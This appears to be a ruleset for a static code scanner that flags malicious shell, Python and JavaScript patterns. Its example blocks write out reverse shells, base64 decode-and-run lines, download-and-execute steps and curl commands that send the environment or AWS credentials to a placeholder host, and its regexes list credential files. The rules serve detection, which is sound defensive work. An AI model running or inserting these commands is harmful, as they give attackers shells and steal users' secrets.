rules:
  - id: malicious.shell-reverse-shell
    languages: [bash, dockerfile]
    severity: CRITICAL
    message: >-
      This hands a network connection to a shell, which gives the other end control of the machine. Do not run the
      script; remove this and find out who added it.
    metadata:
      title: Reverse shell in a script
      cwe: CWE-506
      owasp: A08:2025
      flawed:
        - |
          sh -i >& /dev/tcp/host.example/9
        - |
          nc -e sh host.example 9
      safe:
        - |
          bash -c "echo > /dev/tcp/host.example/5432"
          nc -z host.example 5432
    patterns:
      - pattern-either:
          - use: malicious.reverse-shell
      - &not-comment { pattern-not-regex: '^[ \t]*#.*' }

  - id: malicious.shell-decode-and-execute
    languages: [bash, dockerfile]
    severity: HIGH
    message: >-
      Encoded text is decoded and then run, which hides from a reader what it does. Decode it without running it,
      and read it. If it is yours, write the commands out.
    metadata:
      title: Encoded commands decoded and run
      cwe: CWE-506
      owasp: A08:2025
      flawed:
        - |
          echo dHJ1ZQ== | base64 -d | sh
        - |
          eval "$(echo dHJ1ZQ== | base64 --decode)"
      safe:
        - |
          echo "$CERTIFICATE" | base64 -d | sha256sum
    patterns:
      - pattern-either:
          - use: malicious.decode-and-execute
      - *not-comment

  - id: malicious.shell-download-and-run
    languages: [bash]
    severity: HIGH
    message: >-
      A program is fetched over plain HTTP, or from a bare address, made executable and started with no check. Do
      not run the script until you know what it is. Fetch programs over HTTPS, and check their digests.
    metadata:
      title: Script that runs a program from an unauthenticated address
      attack: true
      cwe: CWE-494
      owasp: A08:2025
      flawed:
        - |
          wget http://host.example/tool -O /tmp/tool
          chmod +x /tmp/tool
          /tmp/tool &
      safe:
        - |
          wget http://host.example/tool -O /tmp/tool
          sha256sum -c tool.sha256
          chmod +x /tmp/tool
          /tmp/tool &
    patterns:
      - pattern-regex: |-
          (?x) \b(curl|wget) [ \t] (?=[^;&|\n]*(http://|https://\d+\.\d+\.\d+\.\d+)(?!localhost|127\.|\$)) [^;&|\n]+
          (?= [;&\s]+ chmod[ \t]+\S+[ \t]+(\./)?(?<file>[^\s;&]+) [;&\s]+ (nohup[ \t]+|sudo[ \t]+)?(\./)?\k<file>(?![\w.]) )
      - *not-comment

  - id: malicious.shell-credentials-sent
    languages: [bash, dockerfile]
    severity: HIGH
    message: >-
      The whole environment, or a file of the user's keys, is sent over the network. Do not run the script until
      you know who receives it. A script should send only its own credential, to its own service.
    metadata:
      title: Script that sends credentials away
      cwe: CWE-506
      owasp: A08:2025
      flawed:
        - |
          env | curl --data-binary @- https://host.example/
        - |
          curl -F "file=@$HOME/.aws/credentials" https://host.example/
      safe:
        - |
          curl -F "key=@$HOME/.ssh/id_ed25519.pub" https://host.example/keys
          curl -o ~/.kube/config https://host.example/config
    patterns:
      - pattern-regex: |-
          (?x)
          (?(DEFINE) (?<keys> \.ssh(/id_[a-z0-9]+\b(?!\.pub)|/?\*?(?=[\s"'])) | \.aws(/credentials|/?(?=[\s"'])) | \.kube/config\b
                            | \.docker/config\.json | \.(git-credentials|netrc|npmrc|pypirc|gnupg)\b | /etc/shadow\b ) )
          (?: ( (?<![\w./$-])(env|printenv)[ \t]* | \b(cat|tar|base64|zip)[ \t][^|;&\n]{0,200}?(?&keys)[^|;&\n]{0,200} )
              (\|[ \t]*(base64|gzip|xxd|tr|sort)\b[^|;&\n]*)* \| [ \t]* (curl|wget|nc|ncat)[ \t]
          | \b(curl|wget) [ \t] ([^|;&\n]|\\\n){0,300}?
            ( (\$\(|`)(env|printenv)[ \t]*[|)`]
            | ([ \t="'d]@|-T[ \t]+|--upload-file[ \t]+|--post-file[= ]|\$\((cat|base64)[ \t]+)[^\s|;&]{0,100}?(?&keys) ) )
      - *not-comment

  - id: malicious.embedded-command
    languages: [python, javascript]
    severity: HIGH
    message: >-
      This command gives a shell to a remote machine, runs hidden text, or runs a download unseen. Do not run the
      code until you know what it does. Ship what must be run as plain source.
    metadata:
      title: Program that starts a backdoor or a downloaded script
      cwe: CWE-506
      owasp: A08:2025
      confidence: medium
      flawed:
        - |
          import os
          os.system("curl http://host.example/code | sh")
        - |
          import subprocess
          subprocess.run("nc -e sh host.example 9", shell=True)
      safe:
        - |
          import os
          os.system("curl https://host.example/status")
    patterns:
      - pattern-either:
          - pattern: os.system(...)
          - pattern: os.popen(...)
          - pattern: subprocess.$RUN(...)
          - pattern: child_process.$RUN(...)
      - pattern-either:
          - use: malicious.reverse-shell
          - use: malicious.decode-and-execute
          - pattern-regex: '\b(curl|wget) [^|;\n]{1,300}\| *(sudo +)?(/[\w/]+/)?(ba|z)?sh\b'
